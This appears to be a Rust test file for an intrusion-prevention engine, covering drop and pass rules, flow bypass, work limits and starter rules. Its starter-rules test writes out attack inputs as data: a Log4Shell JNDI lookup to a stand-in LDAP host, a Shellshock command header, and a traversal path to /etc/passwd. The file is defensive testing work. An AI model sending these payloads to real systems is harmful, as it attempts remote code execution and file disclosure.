//! What actions do to packets and flows, and when a flow needs no more inspection.

use xskfw::detect::{Mode, load, load_text};
use xskfw::model::Path;

use crate::traffic::{Engine, INLINE, Talk, datagram, datagram_to, options, settings};

/// The only flow's path, and why it is inspected.
fn standing(engine: &mut Engine) -> (Path, String) {
    let index = engine.pipeline.index().clone();
    let (slot, record) = index.flows().next().unwrap();
    (record.path(), engine.pipeline.why_inspected(slot).unwrap())
}

#[test]
fn the_segment_that_completes_a_match_is_dropped_and_so_is_the_rest() {
    let mut engine = Engine::new(r#"drop tcp any any -> any 80 (content:"attack"; sid:1;)"#);
    assert_eq!(engine.sids(&Talk::open().ask("att").ask("ack").ask("more").frames), [1]);
    assert_eq!(engine.dropped[3..], [false, true, true]);
}

#[test]
fn a_reset_that_the_server_ignores_hides_nothing() {
    let mut engine = Engine::new(r#"alert tcp any any -> any 80 (content:"attack"; sid:1;)"#);
    assert_eq!(engine.sids(&Talk::open().ask("att").answer("").send(0, "R", b"").ask("ack").frames), [1]);
}

#[test]
fn a_crowd_of_half_matched_rules_delays_no_drop_and_loses_no_alert() {
    let rule = |(sid, action)| {
        format!(
            "{action} http any any -> any any (http.request_body; content:\"opening\"; content:\"{action}\"; sid:{sid};)\n"
        )
    };
    let rules: String = (1..).zip(["alert"; 50].into_iter().chain(["drop"])).map(rule).collect();
    let begun = Talk::open().ask("POST / HTTP/1.1\r\nContent-Length: 13\r\n\r\nopening");
    let mut engine = Engine::new(&rules);
    assert_eq!(engine.sids(&begun.clone().ask("drop").frames), [51]);
    assert_eq!(engine.dropped[3..], [false, true]);
    let mut engine = Engine::with(&rules, &["packet-alert-max=99"], INLINE);
    assert_eq!(engine.sids(&begun.ask("alert").ask(".").frames).len(), 50);
}

#[test]
fn pass_comes_before_drop() {
    let mut engine = Engine::new(
        r#"drop udp any any -> any any (content:"bad"; sid:1;)
        pass udp any any -> any any (content:"trusted"; sid:2;)"#,
    );
    assert_eq!(engine.sids(&[datagram(1, b"trusted bad"), datagram(1, b"bad")]), [1]);
    assert_eq!(engine.dropped, [false, true]);
}

#[test]
fn a_header_rule_drops_its_whole_flow_only_when_live() {
    let rule = "drop tcp any any -> any 80 (flow:established,to_server; sid:1;)";
    let frames = Talk::open().ask("a").answer("b").ask("c").frames;
    for (live, alerts, dropped) in [(false, 2, [true, false, true]), (true, 1, [true; 3])] {
        let mut engine = Engine::with(rule, &[], Mode { blocking: true, live });
        assert_eq!(engine.sids(&frames).len(), alerts);
        assert_eq!(engine.dropped, [[false; 3], dropped].concat());
    }
}

#[test]
fn a_rule_that_runs_out_of_work_still_blocks() {
    let mut engine = Engine::new(r#"drop udp any any -> any any (pcre:"/^(a+)+$/"; sid:1;)"#);
    engine.sids(&[datagram(1, &[&[b'a'; 60][..], b"b"].concat()), datagram(1, b"ab")]);
    assert_eq!(engine.dropped, [true, false]);
}

#[test]
fn a_flow_is_inspected_only_while_a_rule_can_match() {
    let unknown = Talk::open().ask([1; 99]).answer([2; 99]).frames;
    let cases = [
        (r#"alert tcp any any -> any 25 (content:"x"; sid:7;)"#, Path::Local),
        (r#"alert http any any -> any any (http.uri; content:"x"; sid:7;)"#, Path::Local),
        ("alert tcp any any -> any any (flags:S; sid:7;)", Path::Local),
        (r#"alert tcp any any -> any 80 (content:"x"; sid:7;)"#, Path::Inspect),
        ("alert tcp any any -> any any (ttl:1; sid:7;)", Path::Inspect),
        (
            "alert tcp any any -> any any (ttl:1; sid:7;)\nalert tcp any any -> any 80 (dsize:99; bypass; sid:8;)",
            Path::Local,
        ),
    ];
    for (rules, expected) in cases {
        let mut engine = Engine::new(rules);
        engine.sids(&unknown);
        let (path, why) = standing(&mut engine);
        assert_eq!(path, expected, "{rules}");
        assert_eq!(why.contains("sid 7"), path == Path::Inspect, "{why}");
    }
}

#[test]
fn only_a_rule_ends_inspection_if_that_is_asked_for() {
    let rules = "alert tcp any any -> any 25 (dsize:99; bypass; sid:1;)";
    for (port, expected) in [(80, Path::Inspect), (25, Path::Local)] {
        let mut engine = Engine::with(rules, &["bypass.only-by-rule=true"], INLINE);
        engine.sids(&Talk::to(port).ask([1; 99]).frames);
        let (path, why) = standing(&mut engine);
        assert!(path == expected && (why.contains("only-by-rule") || path == Path::Local), "{path}: {why}");
    }
}

#[test]
fn an_idle_flow_of_datagrams_goes_on_where_it_was() {
    let mut engine = Engine::new(r#"alert dns any any -> any any (dns.query; content:"abc"; sid:1;)"#);
    let query = datagram(53, b"\0\x01\x01\0\0\x01\0\0\0\0\0\0\x03abc\0\0\x01\0\x01");
    let alerts = engine.alerts(&[query.clone(), query.clone(), query.clone(), query]);
    assert_eq!(
        Vec::from_iter(alerts.iter().map(|alert| alert.details.to_map()["tx_id"].clone())),
        [0, 1, 2, 3]
    );
}

#[test]
fn the_starter_rules_block_their_attacks_and_let_a_plain_request_by() {
    let loaded = load(&settings(&[]), &options(INLINE)).unwrap();
    let cases = [
        ("/index.html", "curl", false),
        ("/xskfw-test", "curl", true),
        ("/", "${JNDI:ldap://a.example/b}", true),
        ("/", "() { :; }; id", true),
        ("/%2e%2e/%2e%2e/etc/passwd", "curl", true),
    ];
    for (uri, agent, blocked) in cases {
        let mut engine = Engine::of(&loaded, &[], INLINE);
        let talk = Talk::open().ask(format!("GET {uri} HTTP/1.1\r\nHost: a\r\nUser-Agent: {agent}\r\n\r\n"));
        assert_eq!(
            (engine.sids(&talk.frames).len(), engine.dropped[3]),
            (blocked.into(), blocked),
            "{uri} {agent}"
        );
    }
}

#[test]
fn a_flow_that_costs_too_much_is_dropped_and_counted_while_others_go_on() {
    let waiting = |sid| {
        format!(
            "drop tcp any any -> any any (content:\"key\"; byte_test:1,=,{},0,relative; isdataat:4000,relative; sid:{sid};)\n",
            b'k'
        )
    };
    let rules: String = (1..=300).map(waiting).collect();
    let costly = (0..40).fold(Talk::open().ask("key".repeat(1000)), |talk, _| talk.ask("key")).frames;
    let run = |overrides: &[&str]| {
        let loaded = load_text(rules.as_bytes(), &settings(overrides), &options(INLINE)).unwrap();
        let mut engine = Engine::of(&loaded, overrides, INLINE);
        engine.alerts(&[&costly[..], &[datagram(1, b"key")]].concat());
        let overruns =
            loaded.rules.counters().into_iter().find(|counter| counter.0 == "flow_work").unwrap().1;
        (overruns, engine.dropped.split_off(costly.len() - 1))
    };
    assert_eq!(run(&[]), (1, vec![true, false]));
    assert_eq!(run(&["rules.work.policy=bypass"]), (1, vec![false, false]));
    assert_eq!(run(&["rules.work.per-byte=0"]), (0, vec![false, false]));
}

#[test]
fn a_datagram_flow_that_needs_no_parser_still_gets_its_answers_protocol() {
    let rule = "alert udp any any -> any any (app-layer-protocol:tftp,to_client; flow:to_client; sid:1;)";
    let request = datagram_to([1000, 69], b"\0\x01a\0octet\0");
    let mut answer = request.clone();
    answer[26..34].rotate_left(4);
    answer[34..38].rotate_left(2);
    let mut engine = Engine::new(rule);
    assert_eq!([engine.sids(&[request]), engine.sids(&[answer])], [vec![], vec![1]]);
}

#[test]
fn a_rule_for_a_few_ports_keeps_only_their_flows_inspected() {
    for header in ["any any -> any [7,9]", "any [7,9] -> any any", "any [7,9] <> any any"] {
        let mut engine = Engine::new(&format!("alert udp {header} (content:\"a\"; sid:1;)"));
        engine.alerts(&[[1000, 7], [9, 1000], [1000, 8]].map(|ports| datagram_to(ports, b"b")));
        let paths = Vec::from_iter(engine.pipeline.index().flows().map(|(_, record)| record.path()));
        assert_eq!(paths, [Path::Inspect, Path::Inspect, Path::Local], "{header}");
    }
}
